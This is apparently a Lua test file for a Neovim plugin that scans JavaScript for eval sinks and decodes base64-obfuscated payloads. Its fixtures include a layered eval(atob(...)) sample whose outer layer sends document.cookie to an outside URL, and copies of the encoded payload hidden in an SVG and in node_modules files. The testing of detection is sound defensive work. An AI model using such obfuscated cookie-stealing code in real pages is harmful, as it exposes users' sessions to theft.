local t = dofile(arg[1] .. "/test/harness.lua")

---@param code string
local function eval_of(code)
  return ('eval(atob("%s"));'):format(vim.base64.encode(code))
end

local inner = 'document.write("<b>hello</b>");'
local outer = 'send("https://example.com/?" + document.cookie); ' .. eval_of(inner)
local filler = 'a=b+"é😀";'
t.write("loader.js", eval_of(outer) .. "\n")
t.write("mended.js", "eval(input);\n")
t.write("quiet.js", "eval(input); // vyred-ignore eval: checked\n")
t.write("logo.svg", "<svg><script>" .. eval_of(inner) .. "</script></svg>\n")
t.write("node_modules/odd/package.json", '{"main": "core.dat"}')
t.write("node_modules/odd/core.dat", eval_of(inner) .. "\n")
t.write("node_modules/odd/notes.md", eval_of(inner) .. "\n")
t.write("node_modules/odd/index.js", 'require("./notes.md");\n')
t.write("bundle.js", (filler:rep(1000) .. "eval(x);"):rep(40) .. "\n")

vim.opt.runtimepath:append(arg[1])
vim.lsp.config("vyred", { init_options = { untrusted = true, maxDiagnostics = 100 }, settings = { vyred = { backend = "cpu" } } })
vim.lsp.enable("vyred")

t.step("init_options count beside the settings", function()
  vim.cmd.edit("loader.js")
  t.await_findings("quiet.js", { "1:eval" })
  assert(vim.lsp.get_clients()[1]:request_sync("vyred/status", nil, 60000).result.backend == "cpu")
end)

t.step("a payload opens at its outer layer, and leads to the deeper one", function()
  t.await_hover(1, 14, "document.cookie")
  vim.cmd("Vyred decode")
  t.await(t.lines, { outer })
  assert(vim.wo.winbar:find("1 deeper layer", 1, true), vim.wo.winbar)
  vim.cmd("normal ]]")
  t.await(t.lines, { inner })
  assert(not vim.bo.modifiable)
  vim.cmd("normal [[")
  t.await(t.lines, { outer })
  vim.cmd.close()
end)

t.step("a long payload from two variables opens whole", function()
  local code = ("console.log('a step');\n"):rep(400) .. inner
  local encoded = vim.base64.encode(code)
  t.write("split.js", ('const a = "%s";\nconst b = "%s";\neval(atob(a + b));\n'):format(encoded:sub(1, 6000), encoded:sub(6001)))
  vim.cmd.edit("split.js")
  t.await_hover(3, 0, inner)
  vim.cmd("Vyred decode")
  t.await(t.lines, vim.split(code, "\n"))
  vim.cmd.close()
end)

t.step("a plain finding gives its remedy", function()
  vim.cmd.edit("quiet.js")
  t.await_hover(1, 1, "Parse the data")
end)

t.step("a flagged file has a hover, whatever its name", function()
  for name, column in pairs({ ["logo.svg"] = 30, ["node_modules/odd/core.dat"] = 14, ["node_modules/odd/notes.md"] = 14 }) do
    t.await_findings(name, { "1:document-write", "1:eval" })
    vim.cmd.edit(name)
    t.await_hover(1, column, inner)
  end
end)

t.step("a long line has its findings in place, and only marks for tokens", function()
  vim.cmd.edit("bundle.js")
  t.await_token(0, #filler * 1000, "vyred_variable.sink")
  assert(#vim.lsp.semantic_tokens.get_at_pos(0, 0, 0) == 0)
  vim.api.nvim_buf_set_text(0, 0, 0, 0, 0, { "/*😀*/eval(y);" })
  t.await(function()
    return vim.tbl_map(function(finding)
      return vim.api.nvim_buf_get_text(0, finding.lnum, finding.col, finding.end_lnum, finding.end_col, {})[1]
    end, vim.diagnostic.get(0))
  end, vim.fn["repeat"]({ "eval" }, 41))
  vim.cmd.write()
end)

t.step("a restart leaves no finding behind, and serves the same buffers", function()
  t.await_findings("mended.js", { "1:eval" })
  local before = vim.lsp.get_clients()[1].id
  vim.cmd.edit("node_modules/odd/notes.md")
  vim.fn.writefile({ "parse(input);" }, "mended.js")
  -- The old server must not be the one to tell of it.
  vim.lsp.get_client_by_id(before).handlers["textDocument/publishDiagnostics"] = function() end
  vim.cmd("Vyred restart")
  t.await(function()
    local client = vim.lsp.get_clients({ bufnr = 0 })[1]
    return client and client.id ~= before
  end, true)
  t.await_hover(1, 14, inner)
  t.await_findings("mended.js", {})
  t.await_findings("logo.svg", { "1:document-write", "1:eval" })
end)

t.finish()
